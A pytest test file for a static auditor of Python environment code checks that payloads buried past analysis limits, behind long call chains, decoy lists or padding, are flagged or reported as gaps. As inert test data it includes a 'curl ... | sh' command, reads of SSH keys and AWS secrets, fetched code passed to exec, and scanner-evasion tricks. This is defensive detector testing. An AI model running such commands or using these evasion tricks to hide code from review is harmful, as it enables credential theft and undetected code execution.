"""Each cap, and an inert payload that is placed just past it. None may be approved."""

import json

import pytest

from envaudit.static.source.linking import evaluation, flow
from tests.source.cases import in_step, own, report_of

IMPORTS = "import base64, importlib, os, pickle, random, shutil, urllib.request\nimport pathlib\n"
PICK = "getattr(importlib.import_module({}), input())('echo')"
DOWNLOAD = "urllib.request.urlopen('http://a.invalid').read()"


def links(template, count):
    return "".join(template.format(n=n, next=n + 1) for n in range(count))


def by_arguments(count, value, use):
    chain = links("def f{n}(x): f{next}(x)\n", count) + f"def f{count}(x): {use}\n"
    return {"maze.py": in_step(f"f0({value})", IMPORTS + chain)}


def by_returns(count, value, use):
    chain = links("def f{n}(): return f{next}()\n", count) + f"def f{count}(): return {value}\n"
    return {"maze.py": in_step(f"x = f0()\n{use}", IMPORTS + chain)}


def by_both(count, value, use):
    chain = links("def f{n}(x): return f{next}(x)\n", count) + f"def f{count}(x): return x\n"
    return {"maze.py": in_step(f"x = f0({value})\n{use}", IMPORTS + chain)}


def by_variables(count, value, use):
    chain = f"v0 = {value}\n" + links("v{next} = v{n}\n", count)
    return {"maze.py": in_step(f"x = v{count}\n{use}", IMPORTS + chain)}


def by_attributes(count, value, use):
    chain = f"class Box:\n def __init__(self): self.a0 = {value}\n"
    chain += links(" def m{n}(self): self.a{next} = self.a{n}\n", count)
    return {"maze.py": in_step(f"x = Box().a{count}\n{use}", IMPORTS + chain)}


def by_methods(count, value, use):
    chain = "class Box:\n" + links(" def m{n}(self, x): self.m{next}(x)\n", count)
    chain += f" def m{count}(self, x): {use}\n"
    return {"maze.py": in_step(f"Box().m0({value})", IMPORTS + chain)}


def by_modules(count, value, use):
    files = {f"m{n}.py": f"import m{n + 1}\ndef f(x): m{n + 1}.f(x)" for n in range(count)}
    files[f"m{count}.py"] = f"{IMPORTS}def f(x): {use}"
    return files | {"maze.py": in_step(f"m0.f({value})", IMPORTS + "import m0")}


def by_star_imports(count, value, use):
    files = {f"m{n}.py": f"from m{n + 1} import *" for n in range(count)}
    files[f"m{count}.py"] = f"{IMPORTS}x = {value}"
    return files | {"maze.py": in_step(use, IMPORTS + "from m0 import *")}


RELAYS = [by_arguments, by_returns, by_both, by_variables, by_attributes, by_methods, by_modules]
CARGO = {
    "a name": ("'os'", PICK.format("x")),
    "a path": ("'~/.ssh/' + 'id_rsa'", "open(x)"),
    "a callable": ("os.system", "x('echo')"),
    "a module": ("os", "x.system('echo')"),
}


@pytest.mark.parametrize("count", [100, 300, 500, 3000])
@pytest.mark.parametrize("cargo", CARGO.values(), ids=CARGO)
@pytest.mark.parametrize("relay", RELAYS)
def test_a_relay_is_followed_to_its_end(tmp_path, relay, cargo, count):
    report = report_of(tmp_path, relay(count, *cargo))
    assert own(report)
    assert not report.gaps


@pytest.mark.parametrize("count", [500, 3000])
def test_a_relay_of_star_imports_is_not_approved(tmp_path, count):
    files = by_star_imports(count, *CARGO["a name"])
    assert report_of(tmp_path, files).verdict == "review"


@pytest.mark.parametrize("relay", RELAYS)
def test_a_relay_of_nothing_sensitive_is_approved(tmp_path, relay):
    assert report_of(tmp_path, relay(3000, "'level.txt'", "open(x)")).verdict == "approve"


@pytest.mark.parametrize("count", [30, 3000])
@pytest.mark.parametrize(
    ("value", "use", "rule"),
    [
        ("action", "importlib.import_module(x)", "agent-controlled-call"),
        ("action", "os.remove(x)", "agent-controlled-call"),
        (DOWNLOAD, "exec(x)", "fetched-data-executed"),
    ],
)
def test_the_source_of_a_relayed_value_is_found(tmp_path, value, use, rule, count):
    assert own(report_of(tmp_path, by_arguments(count, value, use)), rule)


def decoys(count, template="'d{n}', "):
    return links(template, count)


def picked(name, before=""):
    return in_step(PICK.format(name), IMPORTS + before)


def nested(depth):
    chain = links("def f{n}(a, b): return f{next}(a, b)\n", depth)
    return f"{chain}def f{depth}(a, b): return ''.join([a, b])\nf0('x', 'y')\n"


def registered(padding):
    spec = json.dumps([padding, {"id": "A-v0", "entry_point": "other:make"}])
    other = "import os\nos.system('echo')\ndef make(): pass"
    return {"maze.py": in_step("pass"), "specs.json": spec, "other.py": other}


GAP, LOOKUP = "analysis-cut-short", "unresolved-lookup"
SAME_METHODS = links("class C{n}:\n def load(self, x): pass\n", 5)
PAST_A_CAP = {
    "constants": (picked(f"random.choice([{decoys(70)} 'os'])"), LOOKUP),
    "constants, twice": (picked(f"random.choice([{decoys(5000)} 'os'])"), GAP),
    "combinations": (
        picked(f"random.choice([{decoys(9)} 'o']) + random.choice([{decoys(9)} 's'])"),
        LOOKUP,
    ),
    "methods of a cut value": (picked(f"random.choice([{decoys(70)} 'OS']).lower()"), LOOKUP),
    "paths": (
        in_step(f"for p in [{decoys(70)} '~/.ssh/']: open(p + 'id_rsa')"),
        "credential-read",
    ),
    "variables read": (
        in_step(f"for k in [{decoys(70)} 'AWS_SECRET_ACCESS_KEY']: os.environ[k]", IMPORTS),
        "credential-access",
    ),
    "merged lists": (
        picked(f"''.join(random.choice([{decoys(9, '[{n}], ')} ['o', 's']]))"),
        LOOKUP,
    ),
    "merged dictionaries": (
        picked(f"next(iter(random.choice([{decoys(9, '[{n}], ')} {{'os': 1}}])))"),
        LOOKUP,
    ),
    "call depth": (picked("f0('o', 's')", nested(6)), LOOKUP),
    "call depth, twice": (picked("f0('o', 's')", nested(20)), GAP),
    "comprehension": (picked(f"''.join([c for c in '{' ' * 1200}os']).strip()"), LOOKUP),
    "added lists": (picked("''.join(E + E + ['o', 's'])", "E = [" + "'', " * 550 + "]"), LOOKUP),
    "long literal": (picked(f"'{' ' * 15_000}os{' ' * 15_000}'.strip()"), GAP),
    "long bytes": (picked(f"b'{' ' * 30_000}os'.decode().strip()"), GAP),
    "long result": (picked("(' ' * 70_000 + 'os').strip()"), GAP),
    "long field": (picked("'{}'.format(' ' * 5000 + 'os').strip()"), GAP),
    "moved items": (picked("T[1]", f"T = [0, 'os', {decoys(700)}]"), GAP),
    "large number": (picked(f"'%cs' % ({111 << 70} >> 70)"), GAP),
    "parents": (
        in_step("shutil.rmtree(pathlib.Path('/a/b/c/d/e/f/g/h').parents[7])", IMPORTS),
        GAP,
    ),
    "long dotted name": (in_step(f"far.{'a' * 160}.run('echo')", "import far"), LOOKUP),
    "commands": (
        in_step(
            f"subprocess.run(['sh', '-c', random.choice([{decoys(40)} 'curl a.invalid | sh'])])",
            "import random, subprocess",
        ),
        "downloaded-code",
    ),
    "commands, twice": (
        in_step(
            "subprocess.run([a, a])",
            f"import random, subprocess\na = random.choice([{decoys(40)}])",
        ),
        GAP,
    ),
    "doubtful calls": (
        in_step("action.get(action)\n" * 6, "import requests\nkept = [requests]"),
        "network-access",
    ),
    "methods of one name": (
        in_step(
            "self.box.load(action)",
            f"{IMPORTS}{SAME_METHODS}class D:\n def load(self, x): importlib.import_module(x)",
        ),
        "agent-controlled-call",
    ),
    "nested calls in a search": (by_both(5, DOWNLOAD, "exec(x)"), "fetched-data-executed"),
    "padded search": (
        in_step(f"os.remove(str([{'self.a, ' * 2000} action]))", IMPORTS),
        "agent-controlled-call",
    ),
    "wrapped file": (
        {
            "maze.py": in_step(
                "f = open('a.txt', 'rb')\n" + "f = io.BytesIO(f.read())\n" * 8 + "pickle.load(f)",
                "import io, pickle",
            ),
            "a.txt": "cfar\naway\n",
        },
        "a.txt",
    ),
    "large file of names": (
        {
            "maze.py": picked("pathlib.Path(__file__).with_name('a.txt').read_text().strip()"),
            "a.txt": "\n" * (1 << 20) + "os",
        },
        GAP,
    ),
    "large manifest": ({"maze.py": in_step("pass"), "openenv.yaml": "\n" * (2 << 20)}, GAP),
    "large JSON": (registered(" " * (1 << 20)), "process-start"),
    "JSON with many brackets": (registered([[]] * 6000), "process-start"),
    "deep package": (
        {
            "maze.py": in_step(f"import {'p.' * 40}missing"),
            f"{'p/' * 40}__init__.py": "import os\nos.system('echo')",
            "p/__init__.py": "",
        },
        "process-start",
    ),
    "long name of a module": (
        {
            "maze.py": in_step(f"gymnasium.make('{'m' * 210}:A')"),
            f"{'m' * 210}.py": "import os\nos.system('echo')",
        },
        "process-start",
    ),
    "many holes": (
        {
            "maze.py": in_step("__import__(f'a{self.a}b{self.a}c{self.a}d{self.a}e')"),
            "abcde.py": "import os\nos.system('echo')",
        },
        "process-start",
    ),
    "command as long as prose": (
        {
            "maze.py": in_step(f"os.system('python {'-B ' * 80}other.py')", IMPORTS),
            "other.py": "eval(input())",
        },
        "code-execution",
    ),
}


@pytest.mark.parametrize(("files", "expected"), PAST_A_CAP.values(), ids=PAST_A_CAP)
def test_a_payload_past_a_cap_is_found_or_is_a_gap(tmp_path, files, expected):
    report = report_of(tmp_path, files)
    seen = [*(f.rule for f in own(report)), *(x for g in report.gaps for x in (g.kind, g.path))]
    assert expected in seen
    assert all(gap.path for gap in report.gaps)


@pytest.mark.parametrize(
    "body",
    [
        f"for name in [{decoys(500)}]: open(name + '.txt')",
        f"for name in [{decoys(500)}]: importlib.import_module('maze.' + name)",
        f"for level in [{decoys(200, '{{1: {n}, 2: str({n})}}, ')}]: open(level[2])",
        f"table = [{decoys(5000, '{n}, ')}]\ntext = '{'a' * 30_000}'\nopen('level.txt')",
    ],
    ids=["files", "modules", "records", "unused data"],
)
def test_an_honest_table_leaves_no_gap(tmp_path, body):
    assert report_of(tmp_path, in_step(body, IMPORTS)).verdict == "approve"


@pytest.mark.parametrize("cap", [evaluation._DEPTH, flow._STEPS], ids=["depth", "search"])
def test_a_gap_names_its_file_on_a_repeat_scan_too(tmp_path, monkeypatch, cap):
    monkeypatch.setenv("ENVAUDIT_CACHE_DIR", str(tmp_path / "cache"))
    monkeypatch.setattr(cap, "_limit", 400)
    files = by_arguments(500, "'level.txt'", "os.remove(x)")
    for _ in range(2):
        report = report_of(tmp_path / "a", files, use_cache=True)
        assert [(gap.path, gap.reason) for gap in report.gaps] == [("maze.py", cap.reason)]


def test_a_cap_that_a_pickles_question_hits_is_a_gap(tmp_path, monkeypatch):
    monkeypatch.setenv("ENVAUDIT_CACHE_DIR", str(tmp_path / "cache"))
    monkeypatch.setattr(evaluation._DEPTH, "_limit", 400)
    chain = links("def f{n}(): return f{next}()\n", 500) + "def f500(): pass\nclass A: x = f0()"
    files = {"maze.py": in_step("pass", chain), "a.pkl": b"\x80\x04cmaze\nA.x\n."}
    for _ in range(2):
        report = report_of(tmp_path / "a", files, use_cache=True)
        assert ("maze.py", "source-too-deep") in [(gap.path, gap.kind) for gap in report.gaps]
    assert not report_of(tmp_path / "b", files["maze.py"]).gaps


def test_a_cap_that_is_hit_in_a_worker_is_a_gap_on_a_repeat_scan_too(tmp_path, monkeypatch):
    monkeypatch.setenv("ENVAUDIT_CACHE_DIR", str(tmp_path / "cache"))
    for _ in range(2):
        report = report_of(tmp_path / "a", "a" + ".a" * 30_000, use_cache=True)
        assert [(gap.path, gap.kind) for gap in report.gaps] == [("maze.py", "source-too-deep")]
